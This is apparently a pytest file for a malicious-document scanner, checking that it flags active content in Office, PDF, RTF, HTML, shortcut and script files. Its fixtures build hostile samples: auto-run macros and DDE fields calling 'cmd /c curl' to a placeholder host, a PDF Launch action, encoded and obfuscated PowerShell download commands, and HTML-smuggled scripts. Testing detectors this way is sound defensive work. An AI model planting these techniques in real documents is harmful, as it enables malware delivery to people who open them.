"""What is read in each kind of document, and that only one with nothing active and nothing unread is clean."""

import base64
import gzip
import io
import os
import signal
import time
import zlib

import pikepdf
import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from PIL import Image

from blastcell.config.settings import Limits
from blastcell.intake._identifying import types
from blastcell.intake._readers import choosing
from blastcell.intake._readers._deobfuscation import simplified
from blastcell.intake._readers._script_encoder import decoded_blocks
from blastcell.intake._readers.notes import Notes, Source
from blastcell.model.job import Options
from tests.builders import documents as made
from tests.builders.containers import as_zip
from tests.builders.documents import action, as_doc, as_docx, as_pdf, as_ppt, as_rtf, as_xls, as_xlsx, field, run, wide
from tests.builders.mail import as_msg, as_tnef, head, mail
from tests.intake.taking import SCRIPT, read
from tests.judging.reading import judged

URL = "https://far.example/a"
MACRO = f'Sub AutoOpen()\nShell "cmd /c curl {URL}"\nEnd Sub'
EICAR = "EICAR-STANDARD-ANTIVIRUS-TEST-FILE!$H+H*"
AS_AN_OBJECT = made.sized(made.package("job.sh", SCRIPT))
FORM = base64.b64encode(f"<form action={URL}>".encode()).decode()
FETCH = f"iwr {URL}"

INERT = {
    "docx": as_docx(),
    "docx with a picture and its author's template": as_docx(
        related=[("attachedTemplate", "file:///C:\\Users\\a\\Normal.dotm")], parts={"word/media/a.png": made.logo()}
    ),
    "xlsx": as_xlsx("SUM(A1:A9)", 'IF(A1="a|b",1,0)'),
    "pptx": made.as_pptx("<a:t>Agenda</a:t>"),
    "odt": made.as_odt("<text:p>Minutes</text:p>"),
    "doc": as_doc("Page \x13 PAGE \x141\x15 of the minutes"),
    "xls": as_xls(),
    "ppt": as_ppt(),
    "rtf": as_rtf("Minutes"),
    "pdf": as_pdf(OpenAction=action("GoTo", D=[0, pikepdf.Name.Fit])),
    "html": b"<!doctype html><p>Minutes</p>",
    "svg": b'<?xml version="1.0"?><svg xmlns="http://www.w3.org/2000/svg"><rect width="1"/></svg>',
    "ics": made.as_invitation("DESCRIPTION:Room 4"),
    "zip of documents": as_zip({"a.pdf": as_pdf(), "notes.txt": b"Some notes."}),
}
WITH_A_TARGET = {
    "link.docx": as_docx(f'<w:hyperlink r:id="r0">{run("Open")}</w:hyperlink>', [("hyperlink", URL)]),
    "field.docx": as_docx(field("HYPER", f'LINK "{URL}"')),
    "words.docx": as_docx(run(URL[:12]) + run(URL[12:])),
    "template.docx": as_docx(related=[("attachedTemplate", URL)]),
    "object.docx": as_docx(related=[("oleObject", f"mhtml:{URL}!x-usc:a")]),
    "picture.docx": as_docx(field(f'INCLUDEPICTURE "{URL}" \\d')),
    "dde.docx": as_docx(field("DDE", f'AUTO cmd.exe "/c curl {URL}"')),
    "quoted.docx": as_docx(field("DDEAUTO ", field("QUOTE " + " ".join(str(ord(one)) for one in f"cmd {URL}")))),
    "macro.docm": made.as_docm(MACRO),
    "default.xlsx": made.locked_office(made.as_docm(MACRO), "VelvetSweatshop"),
    "formula.xlsx": as_xlsx(f'WEBSERVICE("{URL}")'),
    "hyperlink.xlsx": as_xlsx(f'HYPERLINK("{URL}","Open")'),
    "xlm.xlsm": as_xlsx(parts={"xl/macrosheets/a.xml": made.cells(f'EXEC("curl {URL}")', root="macrosheet")}),
    "query.xlsx": as_xlsx(parts={"xl/connections.xml": f'<connections><webPr url="{URL}"/></connections>'}),
    "link.pptx": made.as_pptx('<a:rPr><a:hlinkClick r:id="r0"/></a:rPr><a:t>Open</a:t>', ("hyperlink", URL)),
    "link.odt": made.as_odt(f'<text:p><text:a xlink:href="{URL}">Open</text:a></text:p>'),
    "macro.odt": made.as_odt("", {"Basic/Standard/M.xml": f"<module>{MACRO}</module>".encode()}),
    "field.doc": as_doc(f'\x13 HYPERLINK "{URL}" \x14Open\x15'),
    "template.doc": as_doc(template=URL),
    "dde.doc": as_doc(f'\x13 DDEAUTO cmd.exe "/c curl {URL}"\x15'),
    "macro.doc": as_doc(streams=made.vba_streams(MACRO, "Macros/")),
    "words.xls": as_xls(URL),
    "macro.xls": as_xls(streams=made.vba_streams(MACRO, "_VBA_PROJECT_CUR/")),
    "dde.xls": as_xls(
        records=made.biff(0x1AE, b"\0\0\x20\0\0" + f"cmd\3/c curl {URL}".encode().ljust(32)).replace(
            b"\x20\0\0c", b"\x21\0\0c"
        )
    ),
    "link.ppt": as_ppt(made.atom(4026, wide(URL), 1)),
    "macro.ppt": as_ppt(made.stored_object(made.compound(made.vba_streams(MACRO)))),
    "field.rtf": as_rtf(f'{{\\field{{\\*\\fldinst HYPERLINK "{URL}"}}{{\\fldrslt Open}}}}'),
    "template.rtf": as_rtf("{\\*\\template " + "".join(f"\\u{ord(one) - 65536}?" for one in URL) + "}"),
    "link.pdf": as_pdf(click=action("URI", URI=URL)),
    "words.pdf": as_pdf(URL),
    "script.pdf": as_pdf(OpenAction=action("JavaScript", JS=f'app.launchURL("{URL}")')),
    "launch.pdf": as_pdf(click=action("Launch", Win=pikepdf.Dictionary(F="cmd.exe", P=f"/c curl {URL}"))),
    "form.pdf": as_pdf(click=action("SubmitForm", F=URL)),
    "form.html": f'<form action="{URL}"><input type=password></form>'.encode(),
    "written.html": f"<script>document.write(atob('{FORM}'))</script>".encode(),
    "script.svg": f'<svg xmlns:h="http://www.w3.org/1999/xhtml"><h:script>location="{URL}"</h:script></svg>'.encode(),
    "a.lnk": made.as_lnk("powershell.exe", f"-enc {base64.b64encode(wide(FETCH)).decode()}"),
    "a.url": f"[InternetShortcut]\r\nURL={URL}\r\n".encode("utf-16"),
    "a.iqy": f"WEB\n1\n{URL}\n".encode(),
    "a.library-ms": f"<libraryDescription><url>{URL}</url></libraryDescription>".encode(),
    "folded.ics": made.as_invitation(f"DESCRIPTION:Join\\n{URL[:15]}", f" {URL[15:]}\\nThanks"),
    "joined.vbs": b'x.Open "GET", "ht" & Chr(116) & "ps://far." & _\r\n StrReverse("a/elpmaxe")',
    "formatted.ps1": b"""iwr ("{1}{0}" -f 'example/a','https://far.')""",
    "gzipped.ps1": b"[Convert]::FromBase64String('" + base64.b64encode(gzip.compress(FETCH.encode())) + b"')",
    "deflated.ps1": b"[Convert]::FromBase64String('"
    + base64.b64encode(zlib.compress(FETCH.encode(), wbits=-15))
    + b"')",
    "variables.bat": b"@echo off\r\nset a=far.exa\r\nc^url ht^tps://%a%mple/a\r\n",
}
WITH_A_SCRIPT_INSIDE = {
    "object.docx": as_docx(parts={"word/embeddings/oleObject1.bin": made.compound({"\x01Ole10Native": AS_AN_OBJECT})}),
    "stuffed.docx": as_docx(parts={"word/printerSettings/printerSettings1.bin": SCRIPT}),
    "object.doc": as_doc(streams={"ObjectPool/_1/\x01Ole10Native": AS_AN_OBJECT}),
    "appended.doc": as_doc() + SCRIPT,
    "object.ppt": as_ppt(made.stored_object(made.compound({"\x01Ole10Native": AS_AN_OBJECT}))),
    "object.rtf": as_rtf(made.rtf_object("Package", made.package("job.sh", SCRIPT))),
    "appended.rtf": as_rtf("Minutes") + SCRIPT,
    "attached.pdf": as_pdf(files={"job.sh": SCRIPT}),
    "appended.pdf": as_pdf() + as_zip({"job.sh": SCRIPT}),
    "a.one": made.as_onenote("job.sh", SCRIPT),
    "smuggled.html": b"<script>save(atob('" + base64.b64encode(as_zip({"job.sh": SCRIPT})) + b"'))</script>",
    "in an attribute.html": b"<p data-x='" + base64.b64encode(as_zip({"job.sh": SCRIPT})) + b"'><script>go()</script>",
    "download.html": b'<a download="job.sh" href="data:;base64,' + base64.b64encode(SCRIPT) + b'">Open</a>',
    "attached.ics": made.as_invitation(f"ATTACH;ENCODING=BASE64;X-FILENAME=job.sh:{base64.b64encode(SCRIPT).decode()}"),
}
NOT_CLEARED = {
    "empty macro project.docm": as_docx(parts={"word/vbaProject.bin": made.compound({"PROJECT": b""})}),
    "control.docx": as_docx(parts={"word/activeX/a.xml": '<ocx classid="{1}"/>'}),
    "broken part.docx": as_docx(parts={"word/footer1.xml": "<w:ftr"}),
    "binary sheets.xlsb": as_xlsx(parts={"xl/worksheets/sheet2.bin": b"\x81\1\0\x93\1"}),
    "extension.vsix": as_zip({"[Content_Types].xml": b"<Types/>", "extension/package.json": b"{}"}),
    "macro sheet.xls": as_xls(sheet_kind=1),
    "unknown.ole": made.compound({"Other": b"abc"}),
    "equation.rtf": as_rtf(made.rtf_object("Equation.3", made.compound({"Equation Native": bytes(40)}))),
    "form.pdf": as_pdf(AcroForm=pikepdf.Dictionary(XFA=["a", "b"])),
    "late start.txt": b"a" * 900 + b"\n%PDF-1.4\n1 0 obj <</JS (a)>> endobj\n%%EOF\n",
    "built link.xls": as_xls(records=made.biff(6, bytes(22) + b"\x44\0\0\0\0\x42\1\x67\1")),
    "handler.html": b'<body onload="go()">',
    "entity.svg": b'<!DOCTYPE svg [<!ENTITY a "b">]><svg>&a;</svg>',
    "other.xml": b"<Project><Target/></Project>",
    **{f"cut.{name}": INERT[name][: len(INERT[name]) * 2 // 3] for name in ("docx", "doc", "xls", "rtf", "pdf", "ics")},
}


@pytest.mark.parametrize("form", INERT)
def test_a_document_with_nothing_active_is_clean(form):
    found = judged(INERT[form])
    assert found.gaps == {}
    assert found.verdict == "clean"


@pytest.mark.parametrize("name", WITH_A_TARGET)
def test_its_target_is_an_indicator_and_it_is_not_clean(name):
    found = judged(WITH_A_TARGET[name], name)
    assert URL in found.indicators, found.urls
    assert "far.example" in found.indicators
    assert (found.verdict == "clean") == (name == "picture.docx")  # Nobody follows a remote picture.


@pytest.mark.parametrize("name", [name for name in WITH_A_TARGET if name.startswith(("link.", "field.", "hyperlink."))])
def test_a_link_has_its_words_beside_it(name):
    (link,) = read(WITH_A_TARGET[name], name).intake.links
    assert link.text == {"link.pdf": "Invoice 1042", "link.ppt": "", "field.docx": ""}.get(name, "Open")


@pytest.mark.parametrize("name", [name for name in WITH_A_TARGET if name.startswith(("macro.", "default."))])
def test_a_macro_is_given_with_its_source(name):
    assert judged(WITH_A_TARGET[name], name).code == MACRO


@pytest.mark.parametrize("name", WITH_A_SCRIPT_INSIDE)
def test_what_is_embedded_becomes_a_member_and_is_run(name):
    assert read(WITH_A_SCRIPT_INSIDE[name], name).runs == [SCRIPT]


@pytest.mark.parametrize("name", NOT_CLEARED)
def test_what_reading_cannot_clear_is_not_clean_and_says_why(name):
    found = judged(NOT_CLEARED[name], name)
    assert found.verdict != "clean"
    assert found.gaps
    assert "unproven" not in found.gaps


@pytest.mark.parametrize("name", NOT_CLEARED)
def test_nor_is_the_mail_that_carries_it(name):
    assert judged(mail(files={name: NOT_CLEARED[name]})).verdict != "clean"


@pytest.mark.parametrize(
    ("name", "text", "url"),
    [
        ("a.scf", "[Shell]\nCommand=2\nIconFile=\\\\203.0.113.9\\share\\a.ico\n", "file://203.0.113.9/share/a.ico"),
        ("a.rdp", "full address:s:desk.example:3390\n", "rdp://desk.example:3390"),
    ],
)
def test_a_pointers_target_is_its_link(name, text, url):
    assert judged(text.encode(), name).urls == [url]


LOCKED = {
    "a.docx": lambda: made.locked_office(WITH_A_TARGET["template.docx"], "Xy-2291"),
    "a.pdf": lambda: as_pdf(URL, password="Xy-2291"),
}


@pytest.mark.parametrize("name", LOCKED)
def test_a_locked_document_opens_with_the_password_in_the_mail_or_the_analysts(name):
    locked = LOCKED[name]()
    assert URL in judged(mail("The password is Xy-2291.", files={name: locked})).indicators
    assert URL in judged(locked, options=Options(passwords=("Xy-2291",))).indicators
    assert list(judged(mail(files={name: locked})).gaps) == ["locked"]
    assert list(judged(locked).gaps) == ["locked"]


def test_a_pdf_has_a_picture_of_its_first_pages():
    found = judged(as_pdf(pages=5))
    (document,) = found.report.documents
    page = Image.open(io.BytesIO(found.pictures[0]))
    assert len(document.pictures) == 3
    assert page.size == (612, 792)
    assert page.convert("L").getextrema()[0] < 100  # Its words were drawn.


def test_content_rules_see_what_a_document_has_compressed():
    assert "eicar_test_file" in judged(as_docx(run("X5O!P%@AP[4\\PZX54(P^)7CC)7}$" + EICAR))).rules


def test_an_encoded_script_is_decoded():
    assert decoded_blocks("#@~^DgAAAA==\\ko$K6,JC\x7fV^GJqAQAAA==^#~@") == ['MsgBox "Hello"']


@pytest.mark.parametrize(
    ("fault", "gap"),
    [
        (lambda *_: os.kill(os.getpid(), signal.SIGKILL), "document_not_read"),
        (lambda *_: time.sleep(60), "reading_limit"),
    ],
    ids=["crashes", "hangs"],
)
def test_a_parser_that_fails_costs_only_its_own_file(monkeypatch, fault, gap):
    monkeypatch.setitem(choosing.READERS, types.PDF, fault)
    found = read(mail(files={"a.pdf": as_pdf(), "a.docx": WITH_A_TARGET["link.docx"]}), stage_seconds=4)
    assert list(found.blocking) == [gap]
    assert [link.url for link in found.intake.links] == [URL]


SEEDS = [
    *WITH_A_TARGET.values(),
    *WITH_A_SCRIPT_INSIDE.values(),
    as_msg(headers=head(), text=URL, files={"job.sh": SCRIPT}),
    as_tnef(URL, {"job.sh": SCRIPT}),
]


@settings(max_examples=400)
@given(st.sampled_from(range(len(SEEDS))), st.lists(st.tuples(st.integers(0, 9999), st.integers(0, 255)), max_size=8))
def test_a_damaged_document_is_read_or_says_what_was_not(seed, changes):
    data = bytearray(SEEDS[seed])
    for at, byte in changes:
        data[at % len(data)] = byte
    found = read(bytes(data))
    for link in found.intake.links:
        assert link.url.encode()
    assert not any("crashed" in message for message in found.blocking.values())


@given(
    st.lists(
        st.sampled_from(["{", "}", "\\field", "\\fldinst ", "\\*", "\\u-1", "\\'e4", "\\bin9 ", "\\uc0", "a", "\\"])
    )
)
def test_any_rtf_gives_valid_text(tokens):
    notes = Notes(Limits(), 1 << 20)
    choosing.read(types.RTF, Source(b"{\\rtf1 " + "".join(tokens).encode() + b"}", "a"), notes)
    assert not any("Error" in what for what in notes.noted.unread)
    assert "".join(notes.noted.texts).encode().decode() == "".join(notes.noted.texts)


@given(st.text(st.sampled_from("abc:/. "), min_size=1, max_size=20), st.lists(st.booleans(), min_size=20, max_size=20))
def test_a_string_that_is_split_into_characters_is_joined(text, as_numbers):
    pieces = (f"Chr({ord(one)})" if as_number else f'"{one}"' for one, as_number in zip(text, as_numbers, strict=False))
    assert simplified("x = " + " & ".join(pieces), is_for_a_shell=False) == f'x = "{text}"'
